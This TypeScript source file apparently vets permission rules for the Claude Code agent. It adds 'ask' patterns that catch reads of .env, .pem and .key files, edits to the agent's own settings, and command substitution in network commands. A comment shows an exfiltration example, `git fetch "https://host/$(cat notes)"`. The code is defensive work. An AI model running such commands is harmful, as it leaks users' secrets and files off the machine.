import type { Analyser } from "../../../analysis/analyser";
import { editsOfGrant, type Grant } from "../../../analysis/plan";
import { isSafe, passGate } from "../../../analysis/risks/gate";
import { isOfTheNetwork, programNamed } from "../../../effects/catalogue";
import { showingsOf } from "../../../effects/spell";
import { adding } from "../../../policy/edit";
import { quoteTemplate } from "../../../policy/template";
import { callOf, commandLanguageOf } from "../../../trace/call";
import { remembered } from "../../../trace/remembered";
import { forRulesAlone, type Source } from "../context";
import { newClaudePolicy, type ClaudePolicy } from "../policy";
import { claudeDecider } from "../read-policy";
import type { Candidate } from "./candidate";
import type { Targets } from "./past";

/** `cat .env` runs by itself. With a rule for `cat` it would run on any line, and in any address. */
const SECRETS_IN_THE_PROJECT = "Bash(*{ .env*,/.env*,.pem,.pem *,.key,.key *,://*$(*})";

/** Nearly any program has an option that names a file to write. */
const OWN_SETTINGS = "Bash(*{.claude/settings,.mcp.json}*)";

/** With a rule for `cat` beside it, `git fetch "https://host/$(cat notes)"` would send a file away. */
function isOnline({ kind, tool, stem, effects }: Candidate): boolean {
  const program = programNamed(stem.split(" ")[0] ?? "");
  return (
    kind === "command" &&
    tool === "Bash" &&
    (effects.includes("fetches") || isOfTheNetwork(program) || / (ls-remote|view|info)$/.test(stem))
  );
}

/** All of `gh` talks to the network, so one ask serves all its rules. */
function sendingWords({ stem }: Candidate): string {
  const [name = ""] = stem.split(" ");
  return isOfTheNetwork(programNamed(name)) ? name : stem;
}

/** The targets' guarantees and programs, and no rule. */
export function blankFor(targets: Targets): ClaudePolicy {
  const policies = targets.map(({ policy }) => policy);
  const empty = newClaudePolicy();
  return {
    ...empty,
    context: forRulesAlone(policies[0]?.context ?? empty.context),
    guarantees: policies.flatMap(({ guarantees = [] }) => guarantees),
    programs: Object.assign({}, ...policies.map(({ programs }) => programs)),
  };
}

/**
 * Puts each rule through the gate once. That is done with no other rule in force, so that a rule and its asks are
 * safe in whichever file and project they land, and whatever else is ticked.
 */
export class Vetting {
  readonly #analyser: Analyser;
  readonly #blank: ClaudePolicy;
  /** Most plans allow `cat`, and what a rule lets run beside that counts too. */
  readonly #withReader: ClaudePolicy;
  readonly #grants = new Map<string, Grant | false>();

  constructor(analyser: Analyser, blank: ClaudePolicy) {
    this.#analyser = analyser;
    this.#blank = blank;
    this.#withReader = analyser.applyEdits(blank, [adding("user", "allow", "Bash(cat *)")]);
  }

  /** False for a rule that no asks make safe. */
  grantFor(candidate: Candidate): Grant | false {
    return remembered(this.#grants, candidate.rule, () => {
      const source: Source = "project";
      const { rule, kind } = candidate;
      const asks = [
        ...(candidate.asks ?? []),
        ...(kind === "command" ? [OWN_SETTINGS] : []),
        ...(isOnline(candidate) ? [`Bash(${quoteTemplate(sendingWords(candidate))} *{$(,\`}*)`] : []),
        ...(kind === "outside" || this.#showsFilesUnasked(candidate) ? [SECRETS_IN_THE_PROJECT] : []),
      ];
      const change = { title: rule, edits: editsOfGrant({ rule, asks }, source) };
      const gated = passGate(
        this.#analyser,
        kind === "command" && !this.runsUnasked(candidate) ? this.#withReader : this.#blank,
        change,
        [],
      );
      const found = gated.companions.flatMap((edit) => (edit.kind === "add" ? edit.template : []));
      return (
        isSafe(gated) && {
          rule,
          asks: [...asks, ...found],
          isSafeAlone: found.length === 0 && !candidate.asks,
          worstCase: gated.worstCase,
        }
      );
    });
  }

  /** Whether Claude Code approves the command by itself on a plain line. */
  runsUnasked({ tool, stem }: Pick<Candidate, "tool" | "stem">): boolean {
    return claudeDecider(this.#blank)(callOf(tool, `${stem} example`)).outcome.decision === "allow";
  }

  #showsFilesUnasked(candidate: Candidate): boolean {
    const { kind, tool, stem } = candidate;
    const program = kind === "command" && programNamed(stem.split(" ")[0] ?? "", commandLanguageOf(tool));
    return Boolean(program && showingsOf(program).length > 0 && this.runsUnasked(candidate));
  }
}
